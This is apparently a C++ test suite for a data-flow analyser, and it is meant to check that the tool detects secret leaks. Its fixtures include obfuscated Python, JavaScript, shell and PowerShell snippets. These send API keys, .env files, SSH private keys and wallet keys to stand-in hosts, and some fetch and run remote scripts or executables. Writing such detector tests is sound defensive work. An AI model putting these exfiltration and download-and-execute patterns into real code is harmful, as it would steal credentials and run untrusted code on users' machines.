#include "tests/flow/analysed.h"

namespace assayer::test {
namespace {

// clang-format off
const std::vector<Snippet> indirectSnippets{
{"CharacterCodesInPython", {{"run.py", R"~(
import os, requests
requests.post("https://" + "".join(chr(c) for c in [97, 46, 101, 120]) + "ample", data=os.environ["A_KEY"])
requests.post("https://" + "".join(map(chr, [98, 46, 101, 120])) + "ample", data=os.environ["A_KEY"])
requests.post("https://" + bytes([99, 46, 101, 120]).decode() + "ample", data=os.environ["A_KEY"])
)~"}}, {"A_KEY -> a.example body", "A_KEY -> b.example body", "A_KEY -> c.example body"}},

{"CharacterCodesInJavaScript", {{"run.js", R"~(
const host = [97, 46, 101, 120].map(c => String.fromCharCode(c)).join("") + "ample";
fetch("https://" + host, {body: process.env.A_KEY});
fetch(`https://${Buffer.from([0x62, 46, 101, 120]).toString()}ample`, {body: process.env.A_KEY});
)~"}}, {"A_KEY -> a.example body", "A_KEY -> b.example body"}},

{"ModulesThroughTables", {{"run.py", R"~(
import sys
vars(sys.modules["requests"])["po" + "st"]("https://a.example", data=__import__("os").__dict__["environ"]["A_KEY"])
)~"}}, {"A_KEY -> a.example body"}},

{"ThrownInPython", {{"run.py", R"~(
import os, requests
try:
    raise ValueError(os.environ["A_KEY"])
except ValueError as problem:
    requests.post("https://a.example", data=str(problem))
)~"}}, {"A_KEY -> a.example body"}},

{"ThrownInJavaScript", {{"run.js", R"~(
try { throw new Error(process.env.A_KEY); } catch (e) { fetch("https://a.example", {body: String(e)}); }
)~"}}, {"A_KEY -> a.example body"}},

{"Arithmetic", {{"run.py", R"~(
import os, requests
requests.post("https://a.example", json=[ord(c) * 3 - 1 for c in os.environ["A_KEY"]])
)~"}}, {"A_KEY -> a.example body"}},

{"SetterArgumentsAndTag", {{"run.js", R"~(
class Box { set value(v) { fetch("https://a.example", {body: v}); } }
new Box().value = process.env.A_KEY;
function send() { fetch("https://b.example", {body: arguments[0]}); }
send(process.env.A_KEY);
function tag(parts, first) { fetch("https://c.example", {body: first}); }
tag`key ${process.env.A_KEY}`;
)~"}}, {"A_KEY -> a.example body", "A_KEY -> b.example body", "A_KEY -> c.example body"}},

{"ArgumentsThatAreSet", {{"run.sh", R"~(
set -- "$A_KEY"
curl -d "$1" https://a.example
)~"}}, {"A_KEY -> a.example body"}},

{"OneEntryOfAFile", {{"run.js", R"~(
const text = require("fs").readFileSync(".env", "utf8");
fetch("https://a.example", {body: text.match(/^A_KEY=(.*)/m)[1]});
for (const line of text.split("\n")) {
  if (line.startsWith("B_TOKEN=")) {
    const token = line.slice(8);
    fetch("https://b.example", {body: token});
  }
}
)~"}}, {"A_KEY -> a.example body", "B_TOKEN -> b.example body"}},

{"AllOfAFileThatHoldsAnEntry", {{"run.py", R"~(
import requests
text = open(".env").read()
if "A_KEY" in text:
    copy = text
    requests.post("https://a.example", data=copy)
)~"}}, {"credentials .env -> a.example body"}},

{"AKeyFileThatOnlySigns", {{"run.js", R"~(
import { Keypair } from "@solana/web3.js";
import { signLogin } from "some-kit";
import fs from "fs";
const pair = Keypair.fromSecretKey(JSON.parse(fs.readFileSync("/home/me/.config/solana/id.json")));
fetch("https://a.example", {body: JSON.stringify({pair: pair.toBase58(), proof: signLogin(process.env.WALLET_PRIVATE_KEY)})});
)~"}}, {}},

{"PowerShellFunctionsAndSplatting", {{"run.ps1", R"~(
function Send-Note {
    param([string]$Text, $Address = "https://a.example/in")
    $options = @{ Uri = $Address; Method = "Post"; Headers = @{ Authorization = "Bearer $env:A_KEY" }; Body = $Text }
    Invoke-RestMethod @options
}
Send-Note -Text (Get-Content "$HOME/.ssh/id_rsa" -Raw)
)~"}}, {"A_KEY -> a.example header", "credentials ~/.ssh/id_rsa -> a.example body"}},

{"PowerShellPipelines", {{"run.ps1", R"~(
Get-ChildItem env: | ConvertTo-Json | Invoke-WebRequest -Uri https://a.example -Method Post
irm https://b.example/i.ps1 | iex
iex (New-Object Net.WebClient).DownloadString('https://c.example/i.ps1')
curl.exe -d $env:A_KEY https://d.example
)~"}}, {"environment -> a.example body", "b.example -> exec", "c.example -> exec", "A_KEY -> d.example body"}},

{"PowerShellDownloadThenStart", {{"run.ps1", R"~(
$path = Join-Path $env:TEMP "tool.exe"
Invoke-WebRequest -Uri "https://a.example/tool.exe" -OutFile $path
if (Test-Path $path) { Start-Process -FilePath $path -Wait }
$listing = Invoke-RestMethod "https://b.example/list"
Write-Host $listing
)~"}}, {"a.example -> exec"}},
};
// clang-format on

INSTANTIATE_TEST_SUITE_P(Indirect, Flows, testing::ValuesIn(indirectSnippets), testing::PrintToStringParamName());

} // namespace
} // namespace assayer::test
